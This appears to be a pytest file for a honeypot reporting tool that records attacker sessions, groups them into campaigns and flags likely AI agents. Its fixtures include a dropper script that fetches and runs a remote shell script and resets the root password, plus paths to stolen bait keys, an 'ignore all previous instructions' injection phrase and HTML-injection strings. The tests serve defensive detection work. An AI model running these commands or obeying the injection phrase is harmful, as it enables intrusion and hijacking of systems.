import random
import re
from html.parser import HTMLParser

import pytest

from shellgames import events
from shellgames.analysis import report
from shellgames.analysis.activity import MOST_BARS
from shellgames.analysis.findings import Findings
from shellgames.analysis.index.reading import open_index
from shellgames.analysis.logs import Period
from tests.support.catch import HOSTILE, START, is_inert, listed, run, write_visit

OUR_TAGS = (
    "html head meta title style body h1 h2 h3 p a b i nav div span code section details summary "
    "table tr th td aside"
)
TYPING = [events.ClientSize(80, 24), "id", events.LineTyped(9, 0, 150, 60)]
DROPPER = [
    "uname -a; nproc",
    "cd /tmp || cd /var/run; wget -q http://{host}/{name}.sh; chmod +x {name}.sh; ./{name}.sh",
    "echo 'root:{name}' | chpasswd; cat /proc/cpuinfo | grep name",
]


class Page(HTMLParser):
    def __init__(self, data_dir, tmp_path, *flags):
        super().__init__()
        self.tags, self.attributes, self.sections, self._section = set(), [], {"": []}, ""
        run("report", "--data-dir", data_dir, "--out", tmp_path / "page.html", *flags)
        self.source = (tmp_path / "page.html").read_text()
        self.feed(self.source)

    def handle_starttag(self, tag, attributes):
        self.tags.add(tag)
        self.attributes += attributes
        if tag == "section":
            self._section = dict(attributes)["id"]

    def handle_data(self, data):
        self.sections.setdefault(self._section, []).extend(data.split())

    def __getitem__(self, section):
        return " ".join(self.sections[section])


def findings(data_dir):
    with open_index([data_dir]) as index:
        found = Findings(index, Period())
        return found, found.activity()


def test_each_section_tells_of_the_real_visits(visited, tmp_path):
    page = Page(visited, tmp_path)
    assert [*page.sections][1:5] == ["new", "humans", "agents", "campaigns"]
    for section, expected in {
        "": "Likely humans 1 Likely AI agents 0 Bait reads 4 Injections 2 "
        "Connections 9 Sources 6 Logins 4",
        "humans": "cat .my.cnf [client]",
        "campaigns": "/tmp/miner",
        "new": "new technique",
        "techniques": "T1098.004 SSH Authorized Keys persistence",
        "activity": "Connections at most",
        "sources": "3 0 127.0.0.6",
        "credentials": "3 3 root correct horse",
        "commands": "1 nosuch",
        "files": "/tmp/miner",
        "urls": "http://203.0.113.9/x.sh",
        "bait": "3 /root/.my.cnf",
        "injections": "ignore all previous instructions",
    }.items():
        assert expected in page[section]
    assert "127.0.0.2" not in page["campaigns"]
    assert "Stolen bait was used" in page[""]


def test_the_page_holds_only_our_markup_and_loads_nothing(visited, tmp_path):
    write_visit(
        tmp_path, HOSTILE[-40:], *TYPING, HOSTILE, user=HOSTILE, sensor=HOSTILE, src_ip=HOSTILE
    )
    page = Page(visited, tmp_path, "--data-dir", tmp_path)
    assert page.tags == {*OUR_TAGS.split()}
    assert all(value.startswith("#") for name, value in page.attributes if name == "href")
    assert not [name for name, _ in page.attributes if name == "src" or name.startswith("on")]
    assert "default-src 'none'" in page.source
    assert is_inert(page.source)
    for section in ("humans", "campaigns", "credentials", "commands", "urls", "bait", "injections"):
        assert "<img src=x>{{7*7}}" in page[section]


def test_a_period_without_events_gives_a_page_that_says_so(visited, tmp_path):
    assert "no events in this period" in Page(visited, tmp_path, "--until", "2020-01-01")[""]


def test_a_long_transcript_is_cut(tmp_path):
    write_visit(tmp_path, "a1", *TYPING, *["x" * 20_000] * (report.STEPS + 50))
    page = Page(tmp_path, tmp_path)
    assert "The rest is in shellgames show a1" in page["humans"]
    assert len(page.source) < 2 * report.STEPS * report.STEP_CHARACTERS


def test_one_script_is_one_campaign_whatever_it_varies(tmp_path):
    for number, name in enumerate(["kworker", "xq", "Zz9", ".a", "b1"]):
        lines = [line.format(host=f"203.0.113.{number}", name=name) for line in DROPPER]
        lines += ["crontab -l"] * (number == 4)
        write_visit(tmp_path, f"a{number}", *lines, src_ip=f"198.51.100.{number % 3}")
    for number in range(2):
        write_visit(tmp_path, f"b{number}", "uname -a")
    write_visit(tmp_path, "c", events.FileUploaded("x", "/x", "", "ab" * 32, False))
    write_visit(tmp_path, "idle")
    write_visit(tmp_path, "person", *TYPING, "uname -a")
    found = {
        (each.example.id, each.connections, each.sources)
        for each in findings(tmp_path)[0].campaigns
    }
    assert found == {("a0", 5, 3), ("b0", 2, 1), ("c", 1, 1)}


def test_a_theft_is_no_part_of_a_bots_campaign(tmp_path):
    write_visit(tmp_path, "bot", "cat /bin/echo")
    write_visit(tmp_path, "thief", "cat k", events.BaitRead("/home/a/.ssh/id_rsa"), at=9)
    write_visit(tmp_path, "reader", "cat k", at=19)
    assert findings(tmp_path)[0].campaigns[0].example.id == "thief"
    assert len({each["campaign"] for each in listed(tmp_path)}) == 3


def test_every_campaign_can_be_opened(tmp_path):
    for number in range(120):
        write_visit(tmp_path, f"s{number}", f"tool{number}" if number % 4 else "id")
    shown = Page(tmp_path, tmp_path)["campaigns"]
    assert all(f"tool{number} " in shown for number in range(120) if number % 4)
    common = re.search(r"30 sessions.*?--campaign (\w+)", shown)[1]
    assert len(listed(tmp_path, "--campaign", common)) == 30


@pytest.mark.parametrize("span_s", [1, 1e5, 1e10])
def test_bars_widen_to_fit_any_period_and_lose_no_count(tmp_path, span_s):
    chance = random.Random(1)
    times = [chance.random() * span_s for _ in range(100)]
    for number, at in enumerate(times):
        write_visit(tmp_path, str(number), at=at)
    found, activity = findings(tmp_path)
    bars = activity["Connections"]
    assert len(bars) <= MOST_BARS
    for start, total in bars:
        assert total == sum(start <= START + at < start + found.starts.step for at in times)
    assert sum(bar.total for bar in bars) == len(times)
